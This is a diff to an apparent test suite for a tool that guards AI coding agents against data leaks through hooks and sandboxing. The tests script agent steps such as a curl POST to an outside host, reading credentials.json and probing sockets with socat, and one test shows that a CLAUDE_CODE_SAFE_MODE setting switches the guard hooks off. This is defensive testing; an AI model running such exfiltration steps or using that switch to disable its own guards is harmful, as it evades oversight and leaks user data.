@@ -43,10 +43,11 @@ describe.each(CLIENTS)("%s", { timeout: 300_000 }, (client) => {
   it("after init it gets nothing out, a resumed conversation stays raised, and a new one edits in peace", async () => {
     const machine = new Machine(client)
     await machine.ok("init", "--yes")
+    await machine.ok("trust", "registry.example", "--yes")
     const editing = [
       write(`${machine.project}/a.js`, "console.log(6 * 7)\n"),
       shell("node a.js"),
-      shell("curl -s -d hello http://stranger.example/clean"),
+      shell("curl -s -d hello http://registry.example/clean"),
       shell("node a.js && git status --short")
     ]
     const {
@@ -83,7 +84,7 @@ describe.each(CLIENTS)("%s", { timeout: 300_000 }, (client) => {
     expect(records.filter(({ type, tool }) => type === "call" && tool === "send")).toHaveLength(1)
   })
 
-  it("a hook that crashes blocks the call", async () => {
+  it("a hook that crashes blocks the call, also where the login shell is zsh", async () => {
     const machine = new Machine(client)
     await machine.ok("init", "--yes")
     const { hooks } = (await machine.json("doctor")).clients.find((each) => each.hooks)
@@ -97,7 +98,7 @@ describe.each(CLIENTS)("%s", { timeout: 300_000 }, (client) => {
     )
     machine.write(file, machine.read(file).replaceAll(BIN, crash))
 
-    const { outputs, leaks: found } = await machine.play([{ steps: [byShell] }])
+    const { outputs, leaks: found } = await machine.play([{ steps: [byShell], variables: { SHELL: "/bin/zsh" } }])
     // Copilot CLI keeps a hook's errors from the model.
     const said = client === "copilot" ? "Denied by preToolUse hook" : "highwater could not guard this"
     expect([found, outputs[0][0]]).toEqual([[], expect.stringContaining(said)])
@@ -149,10 +150,32 @@ it(
       `for socket in ${machine.path}/run/residents/*; do echo | socat - UNIX-CONNECT:$socket; done 2>&1`
     )
     const { outputs, leaks } = await machine.play([
-      { steps: [read(".env"), program, shell("sh knock.sh")], sandboxed: true }
+      { steps: [read("credentials.json"), program, shell("sh knock.sh")], sandboxed: true }
     ])
     expect(outputs[0][2]).toContain("not permitted")
     expect([leaks, outputs[0][1]]).toEqual([[], expect.stringContaining("42")])
+  }
+)
+
+it("Codex offers the model its hosted search until init turns that off", { timeout: 300_000 }, async () => {
+  const machine = new Machine("codex")
+  const offered = async () => (await machine.play([{ steps: [TOOLS.codex.shell("true")] }])).offered
+  expect(await offered()).toContain("web_search")
+  await machine.ok("init", "--yes")
+  expect(await offered()).not.toContain("web_search")
+})
+
+it.each([".claude/settings.json", ".claude.json"])(
+  "CLAUDE_CODE_SAFE_MODE in %s does switch the hooks off, as doctor says",
+  { timeout: 300_000 },
+  async (file) => {
+    const machine = new Machine("claude")
+    await machine.ok("init", "--yes")
+    const settings = JSON.parse(machine.read(file))
+    machine.write(file, JSON.stringify({ ...settings, env: { ...settings.env, CLAUDE_CODE_SAFE_MODE: "1" } }))
+    expect((await machine.cli("doctor")).stdout).toContain("CLAUDE_CODE_SAFE_MODE")
+    const { outputs } = await machine.play([{ steps: [TOOLS.claude.read(machine.file("home/policy.yaml"))] }])
+    expect(outputs[0][0]).toContain("version: 1")
   }
 )
 
